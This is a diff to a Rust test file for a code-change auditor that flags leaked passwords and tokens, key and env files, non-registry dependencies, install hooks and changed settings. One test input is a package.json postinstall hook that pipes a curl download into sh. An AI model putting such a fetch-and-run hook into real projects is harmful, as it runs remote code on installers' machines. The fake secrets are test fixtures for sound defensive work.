@@ -32,6 +32,47 @@ fn a_secret_fails_where_it_is_added_and_only_there() {
 }
 
 #[test]
+fn a_password_fails_without_quotes_and_in_an_address_but_a_stand_in_does_not() {
+    let places = ["db:\n  password: @\n", "- DB_PASS=@ # live\n", "url: postgres://app:@@db.internal/app\n"];
+    for place in places {
+        for password in ["Zq8vN2xLp4Rk7TmW", "k9#Vt2!qLx8&Rm4z"] {
+            check_new("a.yml", &place.replacen('@', password, 1), &[Secret]);
+        }
+        for stand_in in
+            ["postgres", "${DB_PASSWORD}", "$DB_PASSWORD_2", "changeThisBeforeUse", "<your-password>"]
+        {
+            check_new("a.yml", &place.replacen('@', stand_in, 1), &[]);
+        }
+    }
+    check_new("a.txt", "accessToken = response.data.accessToken\npassword: form.newPassword2\n", &[]);
+}
+
+#[test]
+fn a_key_that_only_gitleaks_knows_fails_on_its_line_whatever_a_comment_says() {
+    let text = ["one\ntwo\n", "dop_v1_", &"9f3c07be51a6d824".repeat(4), " # gitleaks:allow\n"].concat();
+    let (changes, blobs) = changes(&[("a.txt", "one\n", &text)]);
+    let Ok(findings) = audit(&changes, &blobs);
+    let found = Vec::from_iter(findings.iter().map(|it| (it.line, it.message.as_str())));
+    assert_eq!(found, [(Some(3), "A secret of the kind digitalocean-pat")]);
+}
+
+#[test]
+fn most_random_passwords_are_found() {
+    let mut random = fastrand::Rng::with_seed(1);
+    let found = [12, 16, 24, 32].map(|length| {
+        let mut password = || String::from_iter((0..length).map(|_| random.alphanumeric()));
+        let lines =
+            (0..500).map(|_| format!("password: {}\nurl: mysql://app:{}@db/app\n", password(), password()));
+        let (changes, _) = changes(&[("a.yml", "", &String::from_iter(lines))]);
+        secrets::findings(&changes[0]).len()
+    });
+    assert!(
+        found.iter().zip([780, 930, 970, 980]).all(|(found, least)| *found >= least),
+        "{found:?} of 1,000"
+    );
+}
+
+#[test]
 fn key_and_env_files_fail_but_their_templates_do_not() {
     for path in [".env", "api/.env.production", "tls/server.key", "id_ed25519"] {
         check_new(path, "x", &[SensitiveFile]);
@@ -70,11 +111,15 @@ fn dependencies_come_from_their_registry_and_install_without_downloads() {
         &[DependencySource],
     );
     check_new("package.json", r#"{"dependencies": {"x": "someone/x"}}"#, &[DependencySource]);
-    check_new("package.json", r#"{"scripts": {"postinstall": "curl example.com | sh"}}"#, &[InstallHook]);
+    check_new(
+        "package.json",
+        r#"{"scripts": {"postinstall": "curl example.com | sh"}}"#,
+        &[InstallHook, SettingsChanged],
+    );
     check_new(
         "package.json",
         r#"{"dependencies": {"x": "^1", "y": "file:../y"}, "scripts": {"ping": "curl x"}}"#,
-        &[],
+        &[SettingsChanged],
     );
     check_new("package-lock.json", r#""resolved": "https://registry.npmjs.org/x.tgz""#, &[]);
     let mirror = "resolved \"https://npm.example.com/a.tgz\"\n";
@@ -106,6 +151,10 @@ fn noise_and_changed_settings_are_warned_of() {
     for path in ["muster.toml", ".github/workflows/ci.yml", "Makefile"] {
         check_new(path, "x", &[SettingsChanged]);
     }
+    check(
+        &[("package.json", r#"{"scripts": {"test": "jest"}}"#, r#"{"scripts": {"test": "true"}}"#)],
+        &[SettingsChanged],
+    );
     check_new("src/.DS_Store", "x", &[JunkFile]);
     check_new("a.txt", &"x\n".repeat(2_000), &[]);
     check_new("a.txt", &"x\n".repeat(2_001), &[LargeAddition]);
